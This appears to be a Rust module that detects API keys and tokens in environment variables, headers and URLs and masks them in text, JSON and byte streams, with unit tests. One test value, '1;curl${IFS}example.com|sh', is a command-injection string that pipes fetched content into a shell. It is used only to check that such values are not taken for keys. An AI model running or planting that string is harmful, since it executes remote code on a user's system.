//! The keys that this process has come to know, and text without them.

use std::borrow::Cow;
use std::collections::BTreeSet;
use std::sync::{LazyLock, PoisonError, RwLock, RwLockReadGuard};

use url::Url;

pub const HIDDEN_KEY: &str = "[hidden key]";
const SHORTEST_KEY: usize = 16;
/// How the name of a variable, header or option that holds a key ends.
const NAMES: [&str; 8] =
    ["key", "token", "secret", "password", "auth", "authorization", "cookie", "_pat"];

static KNOWN: LazyLock<RwLock<BTreeSet<String>>> = LazyLock::new(|| {
    let keys = std::env::vars_os()
        .flat_map(|(name, value)| keys_in(&name.to_string_lossy(), &value.to_string_lossy()));
    RwLock::new(keys.collect())
});

/// From now on [`without_keys`] hides it, if it looks like a key.
pub fn note_key(key: &str) {
    if is_like_key(key) {
        KNOWN.write().unwrap_or_else(PoisonError::into_inner).insert(key.to_owned());
    }
}

pub fn note_setting(name: &str, value: &str) {
    keys_in(name, value).iter().for_each(|key| note_key(key));
}

/// For a server that Tandem calls. Some take their key as a part of the path.
pub fn note_address(address: &str) {
    keys_in_address(address).iter().for_each(|key| note_key(key));
}

/// The keys in the value of a variable, header or option: by its name, or inside an address.
pub fn keys_in(name: &str, value: &str) -> Vec<String> {
    let name = name.to_lowercase();
    let is_named = NAMES.iter().any(|end| name.ends_with(end));
    // Without a scheme such as `Bearer`. A path only says where a key is.
    let word = value.split_whitespace().last().filter(|_| is_named);
    let word = word.filter(|word| name.contains("secret") || !word.starts_with(['/', '~', '.']));
    let mut keys = Vec::from_iter(word.map(str::to_owned));
    if let Some(url) =
        Some(value).filter(|it| it.contains("://")).and_then(|it| Url::parse(it).ok())
    {
        keys.push(url.password().unwrap_or(url.username()).to_owned());
        let pairs = url.query().unwrap_or_default().split('&').filter_map(|it| it.split_once('='));
        keys.extend(pairs.flat_map(|(name, value)| keys_in(name, value)));
    }
    keys.retain(|key| is_like_key(key));
    keys
}

pub(crate) fn keys_in_address(address: &str) -> Vec<String> {
    let is_random = |part: &&str| part.split(['-', '.', '_']).any(is_like_key);
    let parts = address.split(['/', '?', '&', '=']).skip(3).filter(is_random);
    keys_in("", address).into_iter().chain(parts.map(str::to_owned)).collect()
}

/// Placeholders such as `not-needed` are ordinary words, and must stay in what the model reads.
/// With no shell syntax in it, a hidden key cannot disguise a command.
fn is_like_key(word: &str) -> bool {
    let has = |test: fn(&u8) -> bool| word.as_bytes().iter().any(test);
    word.len() >= SHORTEST_KEY
        && word.bytes().all(|byte| byte.is_ascii_graphic() && !br#""'`\$;&|<>()"#.contains(&byte))
        && (has(u8::is_ascii_digit) || (has(u8::is_ascii_lowercase) && has(u8::is_ascii_uppercase)))
}

fn known() -> RwLockReadGuard<'static, BTreeSet<String>> {
    KNOWN.read().unwrap_or_else(PoisonError::into_inner)
}

/// Borrowed if there were none. A key that has been cut is known by either half.
pub fn without_keys(text: &str) -> Cow<'_, str> {
    let mut places = Vec::new();
    for key in known().iter() {
        let length = SHORTEST_KEY.max(key.len() / 2);
        for at in [0, key.len() - length] {
            let (before, after) = key.split_at(at);
            // Far quicker than the search for places.
            let half = Some(&after[..length]).filter(|half| text.contains(half));
            for (found, _) in half.iter().flat_map(|half| text.match_indices(*half)) {
                let back = text[..found].bytes().rev().zip(before.bytes().rev());
                let on = text[found..].bytes().zip(after.bytes());
                let is_same = |(a, b): &(u8, u8)| a == b;
                let start = found - back.take_while(is_same).count();
                places.push((start, found + on.take_while(is_same).count()));
            }
        }
    }
    if places.is_empty() {
        return text.into();
    }
    places.sort_unstable();
    let (mut hidden, mut done) = (String::new(), 0);
    for (start, end) in places {
        if start >= done {
            hidden.extend([&text[done..start], HIDDEN_KEY]);
        }
        done = done.max(end);
    }
    (hidden + &text[done..]).into()
}

/// [`without_keys`] for JSON, where the `n` of a `\n` must not pass for a part of a key.
pub fn json_without_keys(json: &str) -> Cow<'_, str> {
    if let Cow::Borrowed(_) = without_keys(json) {
        return json.into();
    }
    let (mut hidden, mut rest) = (String::new(), json);
    while let Some((plain, escaped)) = rest.split_once('\\')
        && let Some((escape, after)) =
            escaped.split_at_checked(if escaped.starts_with('u') { 5 } else { 1 })
    {
        hidden.extend([&without_keys(plain), "\\", escape]);
        rest = after;
    }
    (hidden + &without_keys(rest)).into()
}

/// [`without_keys`] for a stream of bytes, in which a key may span two reads.
#[derive(Default)]
pub struct KeyFilter {
    /// The end of the stream so far, if a key starts so.
    held: Vec<u8>,
}

impl KeyFilter {
    pub fn pass(&mut self, bytes: &[u8]) -> Vec<u8> {
        self.held.extend_from_slice(bytes);
        let all = std::mem::take(&mut self.held);
        let begun = |key: &String| {
            let mut starts = (all.len() + 1).saturating_sub(key.len())..all.len();
            starts.find(|start| key.as_bytes().starts_with(&all[*start..]))
        };
        let Some(start) = known().iter().filter_map(begun).min() else { return hidden(&all) };
        // The end of a whole key may look like the start of one.
        let spans = |key: &String| {
            let mut starts = (start + 1).saturating_sub(key.len())..start;
            starts.find(|at| all[*at..].starts_with(key.as_bytes()))
        };
        let start = known().iter().filter_map(spans).min().unwrap_or(start);
        self.held = all[start..].to_vec();
        hidden(&all[..start])
    }

    /// What was held back.
    pub fn flush(&mut self) -> Vec<u8> {
        hidden(&std::mem::take(&mut self.held))
    }
}

fn hidden(bytes: &[u8]) -> Vec<u8> {
    let mut passed = Vec::with_capacity(bytes.len());
    for chunk in bytes.utf8_chunks() {
        passed.extend_from_slice(without_keys(chunk.valid()).as_bytes());
        passed.extend_from_slice(chunk.invalid());
    }
    passed
}

#[cfg(test)]
mod tests {
    use super::*;

    const KEY: &str = "sk-0f9e8d7c6b5a4f3e2d1c0b9a8f7e6d5s";

    #[test]
    fn keys_are_told_from_placeholders_paths_and_other_values() {
        for (name, value) in [
            ("GITHUB_TOKEN", KEY.to_owned()),
            ("Authorization", format!("Bearer {KEY}")),
            ("DATABASE_URL", format!("postgres://me:{KEY}@db/main")),
            ("url", format!("https://example.com/mcp?page=2&apiKey={KEY}")),
        ] {
            assert_eq!(keys_in(name, &value), [KEY]);
        }
        assert_eq!(keys_in_address(&format!("https://example.com/s/{KEY}/mcp")), [KEY]);
        assert!(keys_in_address("https://example.com/v1/projects/my-project-123456").is_empty());
        for (name, value) in [
            ("OPENAI_API_KEY", "sk-no-key-required"),
            ("OPENAI_API_KEY", "sk-1234"),
            ("SSH_KEY", "/home/me/.ssh/id_ed25519"),
            ("A_KEY", "1;curl${IFS}example.com|sh"),
            ("anthropic-beta", "context-1m-2025-08-07"),
        ] {
            assert!(keys_in(name, value).is_empty(), "{value}");
        }
    }

    #[test]
    fn a_key_is_hidden_wherever_it_is_split_or_cut() {
        note_key(KEY);
        let bytes = [b"\xff\xc3\xa9=", KEY.as_bytes(), KEY.as_bytes(), b" yes"].concat();
        for size in 1..=bytes.len() {
            let mut filter = KeyFilter::default();
            let mut passed = Vec::from_iter(bytes.chunks(size).flat_map(|it| filter.pass(it)));
            passed.extend(filter.flush());
            assert_eq!(passed, b"\xff\xc3\xa9=[hidden key][hidden key] yes", "{size}");
        }
        assert_eq!(without_keys(&format!("{}…", &KEY[..20])), "[hidden key]…");
        assert_eq!(without_keys(&format!("…{}", &KEY[10..])), "…[hidden key]");
    }

    #[test]
    fn json_stays_json_whatever_escape_stands_before_a_part_of_a_key() {
        note_key(KEY);
        // These escapes end as the key does before that place.
        for (before, at) in [('\u{c}', 5), ('\u{f}', 5), ('\u{8}', 14), ('\\', 0)] {
            let json = serde_json::to_string(&format!("{before}{}", &KEY[at..])).unwrap();
            let text: String = serde_json::from_str(&json_without_keys(&json)).unwrap();
            assert_eq!(text, format!("{before}{HIDDEN_KEY}"));
        }
    }
}
